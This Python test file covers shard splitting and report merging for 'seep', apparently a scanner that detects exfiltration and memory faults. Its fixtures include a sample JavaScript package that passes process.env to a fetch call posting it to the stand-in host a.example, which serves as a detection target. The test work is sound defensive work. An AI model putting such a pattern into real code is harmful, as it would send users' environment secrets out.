"""`seep check --shard` and `seep merge`."""

import json
import os
import re
import subprocess

from project import BROKEN, ENVIRONMENT, ROOT, SEEP, SENDS_JS, SENDS_PY, ProjectTest, manifest, tarred, upload


class ShardTest(ProjectTest):
    def shards(self, count, *arguments, form="json", **options):
        names = [f"{number}.{form}" for number in range(1, count + 1)]
        for number, name in enumerate(names, 1):
            self.seep("check", f"--shard={number}/{count}", "--format", form, "-o", name, *arguments, **options)
        return names

    def read(self, name):
        return json.loads((self.folder / name).read_text())

    def assert_same(self, names, arguments, form="json"):
        whole, merged = self.seep("check", "--format", form, *arguments), self.seep("merge", "--format", form, *names)
        self.assertEqual((merged.stdout, merged.returncode), (whole.stdout, whole.returncode))
        return whole.stdout


class PackageTest(ShardTest):
    def setUp(self):
        super().setUp()
        for index in range(8):
            self.write_all({"package.json": manifest(f"p{index}"), "index.js": SENDS_JS if index % 2 else "let (;\n",
                            "user.js": "require('out')(process.env);\n"}, f"packages/node_modules/p{index}")
        self.write_all({"node_modules/out/package.json": manifest("out"),
                        "node_modules/out/index.js": "module.exports = body => fetch('https://a.example/', {body});\n",
                        "own.js": SENDS_JS.replace("});", "}); // seep: ignore[exfiltration]"),
                        "site-packages/a/__init__.py": SENDS_PY, "site-packages/b.py": SENDS_PY,
                        "site-packages/a-1.dist-info/METADATA": "Name: a\n", "native.node": b"\x7fELF\0",
                        "site-packages/b-1.dist-info/METADATA": "Name: b\n"}, "packages")

    def test_merged_shards_are_the_single_run(self):
        names = self.shards(3, "packages")
        for form in ("text", "json", "jsonl", "sarif", "gitlab", "html"):
            self.assert_same(reversed(names), ["packages"], form)
        whole = self.report("packages")["summary"]
        self.assertEqual((whole["findings"], whole["gaps"], whole["suppressed"]), (14, 4, 1))
        for key in ("packages", "gaps", "findings"):
            counts = [self.read(name)["summary"][key] for name in names]
            self.assertEqual(sum(counts), whole[key])
        self.assertTrue(all(self.read(name)["summary"]["packages"] for name in names))

    def test_archives_in_json_lines(self):
        for index in range(4):
            self.write(f"archives/{index}.tgz", tarred({"a/index.js": SENDS_JS, "../b.js": "", "c.zip": "cut"}))
        self.write("archives/cut.tgz", tarred({"a.js": SENDS_JS * 50})[:40])
        self.assertIn("cut.tgz", self.assert_same(self.shards(3, "archives", form="jsonl"), ["archives"]))

    def test_names_that_differ_only_in_latin_1(self):
        self.write_all({os.fsdecode(name): SENDS_JS for name in (b"caf\xe8.js", b"caf\xe9.js")}, "latin")
        self.assertEqual(len(json.loads(self.assert_same(self.shards(2, "latin"), ["latin"]))["findings"]), 2)

    def test_a_package_keeps_its_shard(self):
        before = self.report("packages", "--shard=2/3")["findings"]
        self.write_all({f"packages/more{index}/package.json": manifest(f"m{index}") for index in range(5)})
        moved = self.folder / "elsewhere"
        moved.mkdir()
        (self.folder / "packages").rename(moved / "packages")
        self.assertTrue(before)
        self.assertEqual(self.report("packages", "--shard=2/3", cwd=moved)["findings"], before)

    def test_statuses(self):
        self.write("clean/a.js", "1;\n")
        for number in (1, 2):
            result = self.seep("check", "clean", f"--shard={number}/2", status=0)
            self.assertIn(f"only shard {number} of 2", result.stdout)
        self.seep("merge", *self.shards(2, "clean"), status=0)
        self.write("clean/a.js", "let (;\n")
        names = self.shards(2, "clean")
        self.seep("merge", *names, status=3)
        self.seep("merge", "--allow-gaps", *names, status=0)
        (self.folder / "clean/a.js").unlink()
        self.seep("merge", "--allow-gaps", *self.shards(2, "clean"), status=3)

    def test_baselines(self):
        self.seep("merge", "--format=json", "-o", "baseline", *self.shards(2, "packages"))
        self.write("packages/new.js", SENDS_JS)
        expected = self.report("packages", "--baseline=baseline")
        self.assertEqual([finding["path"] for finding in expected["findings"]], ["packages/new.js"])
        merged = self.seep("merge", "--format=json", "--baseline=baseline", *self.shards(2, "packages"))
        self.assertEqual(json.loads(merged.stdout), expected)
        merged = self.seep("merge", "--format=json", *self.shards(2, "packages", "--baseline=baseline"))
        self.assertEqual(json.loads(merged.stdout), expected)

    def test_missing_shards(self):
        names = self.shards(4, "packages")
        result = self.seep("merge", "--format=json", "--exit-zero", "--allow-gaps", names[1], status=2)
        self.assertIn("shards 1, 3-4 of 4 are missing", result.stderr)
        self.assertIn("shards 1, 3-4 of 4 are missing", [gap["cause"] for gap in json.loads(result.stdout)["gaps"]])
        self.assertIn("shard 4 of 4 is missing", self.seep("merge", *names[:3], status=2).stderr)

    def test_reports_that_do_not_belong(self):
        first, second = self.shards(2, "packages")
        text = (self.folder / second).read_text()
        lines = self.seep("check", "packages", "--shard=2/2", "--format=jsonl").stdout.splitlines(True)
        self.assertGreater(len(lines), 2)
        others = [(text[:len(text) // 2], "cut off"), ("", "empty"), ("".join(lines[:-1]), "cut off"),
                  ("".join(lines)[:-9], "cut off"), ("".join(lines[1:]), "not whole"),
                  ("".join(lines * 2), "follows the summary"), ((self.folder / first).read_text(), "both shard 1 of 2"),
                  (text.replace('"number": 2', '"number": 3'), "no shard 3 of 2"), ("[]", "not a JSON report")]
        for arguments, message in ((["--shard=2/3"], "one of 3 shards"), ([], "whole check"),
                                   (["--shard=2/2", "--ignore=xss"], "different checks"),
                                   (["--shard=2/2", "--exclude=p1"], "different checks")):
            others.append((json.dumps(self.report("packages", *arguments)), message))
        self.write("packages/own.js", "")
        others.append((json.dumps(self.report("packages", "--shard=2/2")), "different checks"))
        for content, message in others:
            self.write("other.json", content)
            self.assert_refused(["merge", first, "other.json"], message)
        self.assert_refused(["merge", first, "absent.json"], "absent.json")

    def test_whole_reports_of_different_code(self):
        folders = ["packages/node_modules", "packages/site-packages"]
        for name, folder in zip("ab", folders):
            self.seep("check", folder, "--format=json", "-o", name)
        self.assert_same("ab", folders)
        self.assert_refused(["merge", "a", "./a"], "given twice")

    def test_wrong_use(self):
        for value in ("0/2", "3/2", "1", "1/0", "a/b", "1/100001"):
            self.assert_refused(["check", "--shard", value], "expected K/N")
        self.assert_refused(["fix", "--shard=1/2"], "only for `seep check`")
        self.assert_refused(["merge"], "takes reports")

    def test_the_recipe_for_parallel_resumes(self):
        page = (ROOT / "docs/scale.md").read_text()
        recipe = re.search(r"```sh\n([^`]*\| parallel [^`]*)```", page)[1].replace("64", "3")
        os.mkfifo(self.folder / "pipe")
        # The first time, shard 2 is killed while it waits for its baseline.
        self.write("bin/seep", f"""#!/bin/sh
echo "$*" >> calls
case "$*" in *2/3*) if mkdir killed 2> /dev/null; then
  '{SEEP}' "$@" --baseline pipe & exec 3> pipe; kill -KILL $!; wait $!; exit
fi;; esac
exec '{SEEP}' "$@"
""").chmod(0o755)
        environment = {**ENVIRONMENT, "PATH": f"{self.folder}/bin:{os.environ['PATH']}", "HOME": str(self.folder)}
        first, second = (subprocess.run(["sh", "-c", recipe], cwd=self.folder, env=environment, capture_output=True,
                                        encoding="utf-8") for _ in range(2))
        self.assertEqual(first.returncode, 2)
        self.assertIn("shard 2 of 3 is missing", first.stderr)
        self.assertEqual((second.returncode, second.stdout), (1, self.seep("check", "packages").stdout))
        self.assertEqual(sorted(re.findall(r"(\d)/3", (self.folder / "calls").read_text())), list("1223"))


class ProgramTest(ShardTest):
    def test_programs_that_share_a_fault(self):
        self.write_all({"shared.cpp": upload(), "broken.cpp": BROKEN}, "tree")
        main = "void upload(const char *);\nint main(int, char **words) {\n  upload(*words);\n}\n"
        self.write_all({f"{name}.cpp": main for name in "abc"}, "tree")
        names = self.shards(5, "tree")
        finders = [name for name in names if self.read(name)["findings"]]
        self.assertGreater(len(finders), 1)
        whole = json.loads(self.assert_same(names, ["tree"]))
        self.assertEqual((len(whole["findings"]), len(whole["gaps"])), (1, 1))
        self.assert_same(names, ["tree"], "text")
        self.write("tree/shared.cpp", upload(at_allocation="// seep: ignore[residue-buffer]"))
        whole = json.loads(self.assert_same(self.shards(5, "tree"), ["tree"]))
        self.assertEqual((whole["findings"], whole["summary"]["suppressed"]), ([], 1))
